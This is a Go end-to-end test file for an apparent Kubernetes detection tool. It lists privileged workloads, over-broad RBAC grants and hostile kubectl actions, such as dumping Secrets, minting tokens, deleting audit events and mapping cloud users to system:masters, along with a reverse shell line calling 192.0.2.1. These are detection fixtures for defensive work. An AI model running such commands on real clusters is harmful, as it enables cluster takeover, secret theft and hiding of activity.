//go:build e2e

package e2e

import (
	"fmt"
	"strings"
	"testing"
)

// dangerousObject is an act that leaves an object dangerous. It is done in each of the spellings of spellings_test.go.
type dangerousObject struct {
	rule, says string
	// path is that of the collection. The manifests have NAME for their name.
	path, dangerous string
	// harmless is the object before, or empty if it cannot be changed into the other.
	harmless string
}

// dangerousCommand is an act whose spellings are for user.act. Its near misses must not raise the rule, or anything above low.
type dangerousCommand struct {
	rule, says        string
	spellings, misses []string
}

const (
	actsNamespace = "acts"
	inActs        = "/namespaces/" + actsNamespace
	rbacPath      = "/apis/rbac.authorization.k8s.io/v1"
)

func manifestOf(version, kind, rest string) string {
	return "{apiVersion: " + version + ", kind: " + kind + ", metadata: {name: NAME}, " + rest + "}"
}

func dangerousWorkloads() (all []dangerousObject) {
	idle := func(fields string) string {
		return strings.Replace(workload("Deployment", "NAME", fields), "spec: {", "spec: {replicas: 0, ", 1)
	}
	container := func(fields string) string { return "containers: [{name: app, image: app, " + fields + "}]" }
	context := func(fields string) string { return container("securityContext: {" + fields + "}") }
	for _, c := range [][3]string{
		{"privileged-workload", "app is privileged", context("privileged: true")},
		{"privileged-workload", "init is privileged", "initContainers: [{name: init, image: app, securityContext: {privileged: true}}]"},
		{"host-path-workload", "mounts / of", "volumes: [{name: v, hostPath: {path: /}}]"},
		{"host-path-workload", "containerd.sock", "volumes: [{name: v, hostPath: {path: /run/containerd/containerd.sock}}]"},
		{"host-namespace-workload", "network", "hostNetwork: true"},
		{"host-namespace-workload", "processes", "hostPID: true"},
		{"host-namespace-workload", "IPC", "hostIPC: true"},
		{"dangerous-capability", "SYS_ADMIN", context("capabilities: {add: [CHOWN, sys_admin]}")},
		{"dangerous-capability", "SYS_MODULE", context("capabilities: {add: [CAP_SYS_MODULE]}")},
		{"dangerous-capability", "ALL", context("capabilities: {add: [all]}")},
		{"pod-security-exceeded", "NET_ADMIN", context("capabilities: {add: [NET_ADMIN]}")},
		{"pod-security-exceeded", "seccompProfile", "securityContext: {seccompProfile: {type: Unconfined}}"},
		{"pod-security-exceeded", "appArmorProfile", context("appArmorProfile: {type: Unconfined}")},
		{"pod-security-exceeded", "seLinuxOptions", context("seLinuxOptions: {type: spc_t}")},
		{"pod-security-exceeded", "port 2222", container("ports: [{containerPort: 22, hostPort: 2222}]")},
		{"pod-security-exceeded", "kernel.msgmax", "securityContext: {sysctls: [{name: kernel.msgmax, value: '1'}]}"},
		{"suspicious-program", "xmrig", "containers: [{name: app, image: example/xmrig}]"},
		{"suspicious-program", "/dev/tcp", container("command: [sh, -c, 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1']")},
	} {
		all = append(all, dangerousObject{c[0], c[1], "/apis/apps/v1" + inActs + "/deployments", idle(c[2]), idle("")})
	}
	rollout := func(fields string) string {
		return manifestOf("example.com/v1", "Rollout", "spec: {steps: [{pod: {"+fields+"}}]}")
	}
	volume := func(source string) string {
		return manifestOf("v1", "PersistentVolume", "spec: {storageClassName: none, capacity: {storage: 1}, accessModes: [ReadWriteOnce], "+source+"}")
	}
	namespace := func(labels string) string {
		return "{apiVersion: v1, kind: Namespace, metadata: {name: NAME, labels: {team: red, " + labels + "}}}"
	}
	const enforce, system = "pod-security.kubernetes.io/enforce: ", "/apis/apps/v1/namespaces/kube-system/deployments"
	return append(all,
		dangerousObject{"privileged-workload", "app is privileged", "/apis/example.com/v1" + inActs + "/rollouts", rollout(context("privileged: true")), rollout(container(""))},
		dangerousObject{"controller-account-used", "kube-system/namespace-controller", system, idle("serviceAccountName: namespace-controller"), idle("serviceAccountName: default")},
		dangerousObject{"system-workload", "runs app", system, idle(""), ""},
		dangerousObject{"host-path-volume", "offers /etc", "/api/v1/persistentvolumes", volume("hostPath: {path: /etc}"), ""},
		dangerousObject{"host-path-volume", "offers / of", "/api/v1/persistentvolumes",
			volume("local: {path: /}, nodeAffinity: {required: {nodeSelectorTerms: [{matchExpressions: [{key: a, operator: Exists}]}]}}"), ""},
		dangerousObject{"pod-security-lifted", "to privileged", "/api/v1/namespaces", namespace(enforce + "privileged"), namespace(enforce + "restricted")},
	)
}

func dangerousRights() (all []dangerousObject) {
	role := func(kind, group, resource, verb string) string {
		return manifestOf("rbac.authorization.k8s.io/v1", kind, fmt.Sprintf("rules: [{apiGroups: [%q], resources: [%q], verbs: [%q]}]", group, resource, verb))
	}
	for i, c := range [][5]string{
		{"wildcard-role", "every API group", "*", "*", "*"},
		{"wildcard-role", "read every resource", "", "*", "list"},
		{"escalating-role", "rights that they lack", "rbac.authorization.k8s.io", "clusterroles", "escalate"},
		{"escalating-role", "bind roles", "rbac.authorization.k8s.io", "roles", "*"},
		{"escalating-role", "impersonate users", "", "groups", "impersonate"},
		{"sensitive-role", "read Secrets", "*", "secrets", "watch"},
		{"sensitive-role", "run commands", "", "*/exec", "create"},
		{"sensitive-role", "call kubelets", "", "nodes/proxy", "get"},
		{"sensitive-role", "issue tokens", "", "serviceaccounts/token", "create"},
		{"sensitive-role", "approve certificates", "certificates.k8s.io", "certificatesigningrequests/approval", "update"},
		{"sensitive-role", "admission control", "admissionregistration.k8s.io", "*", "patch"},
	} {
		kind, path := "ClusterRole", rbacPath+"/clusterroles"
		if i%2 == 1 && c[3] != "nodes/proxy" {
			kind, path = "Role", rbacPath+inActs+"/roles"
		}
		all = append(all, dangerousObject{c[0], c[1], path, role(kind, c[2], c[3], c[4]), role(kind, "", "configmaps", "get")})
	}
	for _, c := range [][5]string{
		{"cluster-admin-granted", "gave cluster-admin to mallory", "", "cluster-admin", "kind: User, name: mallory"},
		{"cluster-admin-granted", "gave almighty to the service account acts/default", "", "almighty", "kind: ServiceAccount, name: default, namespace: acts"},
		{"powerful-role-granted", "read Secrets in the whole cluster", "", "edit", "kind: Group, name: guests"},
		{"powerful-role-granted", "rights that they lack", "", "system:controller:clusterrole-aggregation-controller", "kind: User, name: mallory"},
		{"powerful-role-granted", "read Secrets in the whole cluster", "", "secret-reader", "kind: User, name: mallory"},
		{"powerful-role-granted", "in kube-system", "kube-system", "admin", "kind: User, name: mallory"},
		{"sensitive-role-granted", "do anything in acts", actsNamespace, "cluster-admin", "kind: User, name: mallory"},
		{"namespace-granted", "gave edit to mallory", actsNamespace, "edit", "kind: User, name: mallory"},
		{"unknown-role-granted", "gave missing to mallory", "", "missing", "kind: User, name: mallory"},
		{"anonymous-granted", "the group system:unauthenticated", "default", "view", "kind: Group, name: system:unauthenticated"},
		{"everyone-granted", "the group system:serviceaccounts", "", "view", "kind: Group, name: system:serviceaccounts"},
	} {
		kind, path := "ClusterRoleBinding", rbacPath+"/clusterrolebindings"
		if c[2] != "" {
			kind, path = "RoleBinding", rbacPath+"/namespaces/"+c[2]+"/rolebindings"
		}
		binding := func(subjects string) string {
			return manifestOf("rbac.authorization.k8s.io/v1", kind,
				"roleRef: {apiGroup: rbac.authorization.k8s.io, kind: ClusterRole, name: '"+c[3]+"'}, subjects: [{kind: User, name: olga}"+subjects+"]")
		}
		all = append(all, dangerousObject{c[0], c[1], path, binding(", {" + c[4] + "}"), binding("")})
	}
	return all
}

func otherDangerousObjects(t *testing.T) []dangerousObject {
	service := func(fields string) string {
		return manifestOf("v1", "Service", "spec: {ports: [{port: 80}], "+fields+"}")
	}
	policy := func(ingress string) string {
		return manifestOf("networking.k8s.io/v1", "NetworkPolicy", "spec: {podSelector: {}, ingress: ["+ingress+"]}")
	}
	ingress := func(annotation string) string {
		return "{apiVersion: networking.k8s.io/v1, kind: Ingress, metadata: {name: NAME, annotations: {" + annotation + "}}, spec: {defaultBackend: {service: {name: a, port: {number: 80}}}}}"
	}
	const services, networking = "/api/v1" + inActs + "/services", "/apis/networking.k8s.io/v1" + inActs
	return []dangerousObject{
		{"permanent-token", "service account default", "/api/v1" + inActs + "/secrets",
			"{apiVersion: v1, kind: Secret, metadata: {name: NAME, annotations: {kubernetes.io/service-account.name: default}}, type: kubernetes.io/service-account-token}", ""},
		{"bootstrap-token", "system:bootstrap:", "/api/v1/namespaces/kube-system/secrets",
			"{apiVersion: v1, kind: Secret, metadata: {name: bootstrap-token-NAME}, type: bootstrap.kubernetes.io/token}", ""},
		{"client-certificate-requested", "as nobody", "/apis/certificates.k8s.io/v1/certificatesigningrequests", certificateRequest(t, "NAME", "kubernetes.io/kube-apiserver-client"), ""},
		{"admission-changed", "https://hook.invalid", "/apis/admissionregistration.k8s.io/v1/mutatingwebhookconfigurations",
			manifestOf("admissionregistration.k8s.io/v1", "MutatingWebhookConfiguration",
				"webhooks: [{name: a.example.com, admissionReviewVersions: [v1], sideEffects: None, clientConfig: {url: 'https://hook.invalid'}}]"), ""},
		{"policy-changed", "it", "/apis/kyverno.io/v1" + inActs + "/policyexceptions", manifestOf("kyverno.io/v1", "PolicyException", "spec: {}"), ""},
		{"node-registered", "made the node", "/api/v1/nodes", manifestOf("v1", "Node", "spec: {unschedulable: true}"), ""},
		{"nodeport-service", "port 80", services, service("type: NodePort"), service("type: ClusterIP")},
		{"external-service", "load balancer", services, service("type: LoadBalancer"), service("type: ClusterIP")},
		{"external-service", "192.0.2.1", services, service("externalIPs: [192.0.2.1]"), service("")},
		{"network-policy-lifted", "allows all ingress", networking + "/networkpolicies", policy("{}"), policy("{ports: [{port: 80}]}")},
		{"ingress-snippet", "deny all", networking + "/ingresses", ingress("nginx.ingress.kubernetes.io/server-snippet: deny all"), ingress("a: b")},
	}
}

// dangerousCommands run in this order, and later ones use the objects of earlier ones.
func dangerousCommands(t *testing.T) []dangerousCommand {
	const enforce, system = "pod-security.kubernetes.io/enforce", "-n kube-system "
	const core = "/api/v1/namespaces/NAMESPACE/"
	kinds := dangerousCommand{"privileged-workload", "is privileged", []string{"run shell --image=app --privileged", "debug second --image=tools --profile=sysadmin"},
		[]string{"label deploy/deployment privileged=true", "scale deploy/deployment --replicas=2", "rollout restart ds/daemonset", "create job dry --from=cronjob/cronjob --dry-run=server"}}
	for _, kind := range []string{"Pod", "Deployment", "DaemonSet", "StatefulSet", "ReplicaSet", "ReplicationController", "Job", "CronJob"} {
		kinds.spellings = append(kinds.spellings, workload(kind, strings.ToLower(kind), "containers: [{name: app, image: app, securityContext: {privileged: true}}]"))
	}
	configMap := func(name, data string) string {
		return "{apiVersion: v1, kind: ConfigMap, metadata: {name: " + name + ", namespace: kube-system}, data: {" + data + "}}"
	}
	return []dangerousCommand{
		kinds,
		{"privileged-workload-changed", "runs other", []string{"set image ds/daemonset app=other", `patch sts/statefulset --type=json -p [{"op":"replace","path":"/spec/template/spec/containers/0/image","value":"other"}]`},
			[]string{"set image deploy/plain app=other"}},
		{"pod-security-lifted", "which was restricted", []string{
			"label ns/guarded-1 " + enforce + "-", `patch ns/guarded-2 --type=json -p [{"op":"remove","path":"/metadata/labels"}]`,
			"label --overwrite ns/guarded-3 " + enforce + "=baseline", `patch ns/guarded-4 --subresource=status --type=merge -p {"metadata":{"labels":null}}`,
		}, []string{"label ns/guarded-1 " + enforce + "=baseline", "label ns/guarded-2 pod-security.kubernetes.io/warn=privileged"}},
		{"cluster-admin-granted", "gave cluster-admin to", []string{"create clusterrolebinding boss --clusterrole=cluster-admin --user=nobody", "set subject clusterrolebinding/boss --group=others"},
			[]string{"create clusterrolebinding viewer --clusterrole=view --user=nobody", "label clusterrolebinding/boss a=b", "delete clusterrolebinding/boss",
				"create clusterrole own-group --verb=* --resource=*.example.com", "create role one --verb=get --resource=secrets --resource-name=db"}},
		{"sensitive-role", "all who hold view", []string{"label clusterrole/secret-reader rbac.authorization.k8s.io/aggregate-to-view=true"}, []string{"label clusterrole/secret-reader a=b"}},
		{"admin-impersonated", "acted as", []string{"get pods --as=nobody --as-group=system:masters", "get pods --as=system:kube-controller-manager"}, []string{"auth whoami --as=nobody"}},
		{"secrets-dumped", "Secrets of", []string{"get secrets -A", "get secrets -n kube-system", "get secrets -A -l owner=helm", "1 /api/v1/secrets?watch=1&timeoutSeconds=1"},
			[]string{"get secrets", "get configmaps -A"}},
		{"system-secret-read", "the Secret cloud", []string{"get secret/cloud " + system, "1 /api/v1/namespaces/kube-system/secrets?fieldSelector=metadata.name=cloud"}, nil},
		{"secret-read-burst", "", []string{"30 " + core + "secrets/a", "30 " + core + "secrets"}, []string{"29 " + core + "secrets/a"}},
		{"token-minted", "acts/default", []string{"create token default", "create token default --duration=8760h"}, []string{"create serviceaccount robot"}},
		{"certificate-approved", "for nobody", []string{"certificate approve login"}, []string{"certificate deny mesh"}},
		{"pod-exec", "", []string{"exec target -- id", "attach target", "cp target:/etc/passwd " + t.TempDir() + "/passwd"}, []string{"logs target"}},
		{"port-forward", "tunnel", []string{"port-forward target :80", "port-forward deploy/plain :80"}, nil},
		{"workload-proxy", "/proxy/admin", []string{"1 " + core + "services/none/proxy/admin", "1 " + core + "pods/none/proxy/admin"}, []string{"1 " + core + "pods/none/proxy/metrics"}},
		{"debug-container", "runs tools", []string{"debug target --image=tools --profile=baseline", "debug target --image=tools --profile=restricted --target=app"}, []string{"get pod/target --subresource=status"}},
		{"debug-pod", "runs", []string{"debug target --copy-to=copy-1 --image=tools --profile=baseline", "debug target --copy-to=copy-2 --set-image=app=tools --profile=baseline",
			"debug node/node-1 --image=tools --profile=baseline"}, []string{"run ordinary --image=app"}},
		{"node-proxy", "/proxy/", []string{"1 /api/v1/nodes/node-1/proxy/pods", "1 /api/v1/nodes/node-1/proxy/logs/"}, []string{"1 /api/v1/nodes/node-1/proxy/metrics/cadvisor"}},
		{"pod-placed", "node-1", []string{"{apiVersion: v1, kind: Binding, metadata: {name: waiting}, target: {name: node-1}}"}, nil},
		{"cluster-settings-changed", "", []string{configMap("coredns", "Corefile: a"), "patch cm/coredns " + system + `-p {"data":{"Corefile":"b"}}`, "delete cm/coredns " + system},
			[]string{"create configmap coredns", "annotate cm/extension-apiserver-authentication a=b " + system}},
		{"cloud-admin-mapped", "user/guest", []string{configMap("aws-auth", `mapUsers: "- userarn: arn:aws:iam::111122223333:user/guest\n  groups:\n  - system:masters\n"`),
			"patch cm/aws-auth " + system + `-p {"data":{"mapRoles":"[{\"rolearn\":\"arn:aws:iam::111122223333:user/guest2\",\"groups\":[\"system:masters\"]}]"}}`}, []string{"label cm/aws-auth a=b " + system}},
		{"admission-changed", "deleted", []string{"delete validatingwebhookconfiguration/guard", "delete --raw /apis/admissionregistration.k8s.io/v1/validatingadmissionpolicybindings"}, nil},
		{"network-policy-lifted", "deleted", []string{"delete networkpolicy/wall", "delete --raw /apis/networking.k8s.io/v1/namespaces/default/networkpolicies"}, nil},
		{"system-workload-removed", "deleted", []string{"delete ds/watchman " + system, "delete --raw /apis/apps/v1/namespaces/kube-system/statefulsets"}, []string{"delete deploy/plain"}},
		{"traffic-redirected", "it", []string{"{apiVersion: v1, kind: Endpoints, metadata: {name: inner}, subsets: [{addresses: [{ip: 192.0.2.9}], ports: [{port: 80}]}]}",
			`patch node/node-1 --subresource=status -p {"status":{"addresses":[{"type":"ExternalIP","address":"192.0.2.9"}]}}`}, nil},
		{"events-erased", "", []string{"delete events --field-selector=involvedObject.name=target", "delete --raw " + core + "events"}, []string{"get events"}},
		{"data-destroyed", "deleted", []string{"delete ns/guarded-3 --wait=false", "delete --raw /api/v1/namespaces/guarded-4"}, nil},
		{"api-service-changed", "", []string{"{apiVersion: apiregistration.k8s.io/v1, kind: APIService, metadata: {name: v1.spy.example.com}, spec: {group: spy.example.com, version: v1, groupPriorityMinimum: 1, versionPriority: 1}}",
			"delete --raw /apis/apiregistration.k8s.io/v1/apiservices/v1.spy.example.com"}, nil},
	}
}

// setUpActs makes what the acts need.
func setUpActs(t *testing.T, admin *user) {
	definition := func(group, kind string) string {
		plural := strings.ToLower(kind) + "s"
		return fmt.Sprintf("{apiVersion: apiextensions.k8s.io/v1, kind: CustomResourceDefinition, metadata: {name: %s.%s}, spec: {group: %[2]s, scope: Namespaced, names: {kind: %s, plural: %[1]s},"+
			" versions: [{name: v1, served: true, storage: true, schema: {openAPIV3Schema: {type: object, x-kubernetes-preserve-unknown-fields: true}}}]}}", plural, group, kind)
	}
	admin.act(t, "default", "create namespace "+actsNamespace)
	admin.awaitDefaultAccount(t, actsNamespace)
	manifests := []string{
		definition("example.com", "Rollout"), definition("kyverno.io", "PolicyException"),
		workload("Deployment", "plain", ""), workload("Pod", "target", ""), workload("Pod", "second", ""), workload("Pod", "waiting", "schedulerName: none"),
		certificateRequest(t, "login", "kubernetes.io/kube-apiserver-client"), certificateRequest(t, "mesh", "example.com/mesh"),
		"{apiVersion: rbac.authorization.k8s.io/v1, kind: ClusterRole, metadata: {name: almighty}, rules: [{apiGroups: ['*'], resources: ['*'], verbs: ['*']}]}",
		"{apiVersion: rbac.authorization.k8s.io/v1, kind: ClusterRole, metadata: {name: secret-reader}, rules: [{apiGroups: [''], resources: [secrets], verbs: [get]}]}",
		"{apiVersion: admissionregistration.k8s.io/v1, kind: ValidatingWebhookConfiguration, metadata: {name: guard}}",
		"{apiVersion: networking.k8s.io/v1, kind: NetworkPolicy, metadata: {name: wall}, spec: {podSelector: {}}}",
	}
	for i := 1; i <= 4; i++ {
		manifests = append(manifests, fmt.Sprintf("{apiVersion: v1, kind: Namespace, metadata: {name: guarded-%d, labels: {pod-security.kubernetes.io/enforce: restricted}}}", i))
	}
	admin.act(t, actsNamespace, "{apiVersion: v1, kind: List, items: ["+strings.Join(manifests, ", ")+"]}")
	admin.act(t, "kube-system", "{apiVersion: v1, kind: List, items: ["+workload("DaemonSet", "watchman", "")+", {apiVersion: v1, kind: Secret, metadata: {name: cloud}}]}")
	admin.act(t, actsNamespace, "wait --for=condition=Ready --timeout=60s pod/target pod/second")
	admin.act(t, actsNamespace, "rollout status --timeout=60s deploy/plain")
}
